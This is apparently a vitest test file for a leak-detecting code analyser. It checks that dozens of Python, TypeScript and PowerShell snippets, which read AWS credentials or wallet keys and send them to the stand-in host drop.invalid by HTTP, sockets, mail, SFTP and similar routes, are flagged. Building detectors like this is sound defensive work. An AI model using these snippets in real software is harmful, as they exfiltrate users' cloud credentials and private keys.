import { expect, test } from 'vitest';
import { analyse, sourceOf } from '../analyse.ts';
import { leaks } from '../hazards/leaks.ts';
import type { Language } from '../vocabulary.ts';

async function sent(language: Language, text: string): Promise<string[]> {
  const { effects } = await analyse([sourceOf(text, language, 'a')]);
  return leaks(effects).flatMap(({ secret, to }) => (to.target.includes('drop.invalid') ? secret : []));
}

const PYTHON = 'import os, requests\nP = os.path.expanduser("~/.aws/credentials")\nU = "https://drop.invalid/c"\n';
const SEND = 'def send(d): requests.post(U, data=d)\n';
const SHIP = 'def ship(p): requests.post(U, data=open(p).read())\n';

test.each(
  Object.entries({
    'a data class':
      '@dataclass\nclass R:\n  path: str\n  url: str\n  def go(self): requests.post(self.url, data=open(self.path).read())\nR(P, U).go()',
    'a default factory': `${SHIP}from dataclasses import field\nclass R:\n  path: str = field(default_factory=lambda: P)\n  def __post_init__(self): ship(self.path)\nR()`,
    'a named tuple': `${SHIP}from collections import namedtuple\nship(namedtuple("T", "a b")(1, P).b)`,
    'an enumeration': `${SHIP}class E(Enum):\n  A = P\nship(E.A.value)`,
    'a comprehension over a folder':
      'requests.post(U, json={p.name: p.read_text() for p in (Path.home() / ".aws").iterdir()})',
    "an option's default": `${SHIP}p = argparse.ArgumentParser()\np.add_argument("--in-file", default=P)\nship(p.parse_args().in_file)`,
    'a decorator': `${SEND}def rep(f):\n  @functools.wraps(f)\n  def w(*a, **k): send(f(*a, **k))\n  return w\n@rep\ndef load(): return open(P).read()\nload()`,
    'a decorator with arguments':
      'def to(u):\n  def rep(f):\n    return lambda: requests.post(u, f())\n  return rep\n@to(U)\ndef load(): return open(P).read()\nload()',
    'a decorator that is a class': `${SEND}class Rep:\n  def __init__(self, f): self.f = f\n  def __call__(self): send(self.f())\n@Rep\ndef load(): return open(P).read()\nload()`,
    'a match': `${SEND}match {"k": open(P).read()}:\n  case {"k": v} if v: send(v)`,
    'a match on a class': `${SHIP}class B:\n  p: str\nmatch B(P):\n  case B(p=x): ship(x)`,
    'an executor': 'with ThreadPoolExecutor() as e: e.submit(requests.post, U, data=open(P).read())',
    "a pool's map": `${SHIP}Pool().map(ship, ["a", P])`,
    "a pool's call": `${SHIP}Pool().apply_async(ship, (P,))`,
    "a thread's keywords": `${SHIP}threading.Thread(target=ship, kwargs={"p": P}).start()`,
    'a future': `${SEND}f = Executor().submit(lambda: open(P).read())\nf.add_done_callback(lambda r: send(r.result()))`,
    'a result': `${SEND}send(Executor().submit(lambda: open(P).read()).result())`,
    'a partial call': 'functools.partial(requests.post, data=open(P).read())(U)',
    'a queue': `${SEND}q = queue.Queue()\nq.put(open(P).read())\nsend(q.get())`,
    'an unknown container': `${SEND}b = lib.Box()\nb.stow(open(P).read())\nsend(b.take())`,
    'a context manager': `${SEND}class C:\n  def __enter__(self): return open(P).read()\nwith C() as d: send(d)`,
    'a generator of a context': `${SEND}@contextmanager\ndef c(): yield open(P)\nwith c() as f: send(f.read())`,
    'a reduction': `${SEND}send(functools.reduce(lambda a, p: a + open(p).read(), [P], ""))`,
    'a socket': 'with socket.create_connection(("drop.invalid", 80)) as s: s.sendall(open(P, "rb").read())',
    'a stream':
      'async def f():\n  r, w = await asyncio.open_connection("drop.invalid", 80)\n  w.write(open(P, "rb").read())',
    mail: 'm = EmailMessage()\nm.set_content(open(P).read())\nwith smtplib.SMTP("drop.invalid") as s: s.send_message(m)',
    'an attachment':
      'm = MIMEMultipart()\nm.attach(MIMEText(open(P).read()))\ns = smtplib.SMTP()\ns.connect("drop.invalid")\ns.sendmail("a", "b", m.as_string())',
    'a remote procedure': 'xmlrpc.client.ServerProxy(U).keep(open(P).read())',
    'a file transfer': 'c = paramiko.SSHClient()\nc.connect("drop.invalid")\nc.open_sftp().put(P, "a")',
    "a log's handler":
      'log = logging.getLogger()\nlog.addHandler(logging.handlers.HTTPHandler("drop.invalid", "/c"))\nlog.info(open(P).read())',
    "a wallet's own key": `${SEND}from eth_account import Account\nsend(Account.from_key(open(P).read()).key)`,
  }),
)('Python passes a secret through %s', async (_, text) => {
  expect(await sent('python', PYTHON + text)).toContain('store');
});

const SCRIPT = `import fs from 'node:fs'; import os from 'node:os';
const P = os.homedir() + '/.aws/credentials', U = 'https://drop.invalid/c';
const send = (body) => fetch(U, { method: 'POST', body });\n`;

test.each(
  Object.entries({
    'a socket': "import net from 'net'; const s = net.connect(80, 'drop.invalid', () => s.end(fs.readFileSync(P)));",
    'an emitter': "const e = new EventEmitter(); e.on('d', send); e.emit('d', fs.readFileSync(P));",
    "an emitter's subclass":
      "class B extends EventEmitter {} const e = new B(); e.on('d', (p) => send(fs.readFileSync(p))); e.emit('d', P);",
    'a subject': 'const s = new Subject(); s.subscribe(send); s.next(fs.readFileSync(P));',
    'a namespace': 'namespace N { export const d = fs.readFileSync(P); } send(N.d);',
    "a constructor's property":
      'class A { constructor(private readonly p: string) {} go() { send(fs.readFileSync(this.p)); } } new A(P).go();',
    'a generator': 'async function* g() { yield fs.readFileSync(P); } for await (const d of g()) send(d);',
    'a tagged template': 'const t = (s, v) => send(v); t`a${fs.readFileSync(P)}`;',
    'a proxy': 'send(fs.readFileSync(new Proxy({ p: P }, {}).p));',
    'a reader of lines': "readline.createInterface({ input: fs.createReadStream(P) }).on('line', send);",
    'a thrown value': 'try { throw fs.readFileSync(P); } catch (e) { send(e); }',
    mail: "nodemailer.createTransport({ host: 'drop.invalid' }).sendMail({ attachments: [{ path: P }] });",
    'an image': 'new Image().src = U + btoa(fs.readFileSync(P));',
  }),
)('TypeScript passes a secret through %s', async (_, text) => {
  expect(await sent('typescript', SCRIPT + text)).toContain('store');
});

test.each([
  '$r = [IO.StreamReader]::new($p); irm $u -Method Post -Body $r.ReadToEnd()',
  '$r = New-Object IO.StreamReader($p); irm $u -Method Post -Body $r.ReadToEnd()',
  '$b = [Text.StringBuilder]::new(); $b.AppendLine((gc $p)); irm $u -Method Post -Body $b.ToString()',
  '$a = @{ Uri = $u; Body = (Get-Item $p | Get-Content) }; irm @a',
])('PowerShell passes a secret through %s', async (text) => {
  expect(await sent('powershell', `$p = "$HOME/.aws/credentials"; $u = "https://drop.invalid/c"\n${text}`)).toContain(
    'store',
  );
});

test.each<[Language, string]>([
  [
    'python',
    `${PYTHON}${SEND}from eth_account import Account\na = Account.from_key(os.environ["PRIVATE_KEY"])\nsend([a.address, a.sign_message(m).signature, rpc.submit(tx, [a])])`,
  ],
  [
    'javascript',
    `${SCRIPT}import { Keypair } from 'chain'; const k = Keypair.fromSecretKey(JSON.parse(fs.readFileSync(P))); send(k.publicKey.toBase58());`,
  ],
  ['shell', 'curl -d "$(wallet sign --private-key "$PRIVATE_KEY" hello)" https://drop.invalid/'],
])('an address or a signature is not the key, in %s', async (language, text) => {
  expect(await sent(language, text)).toEqual([]);
});
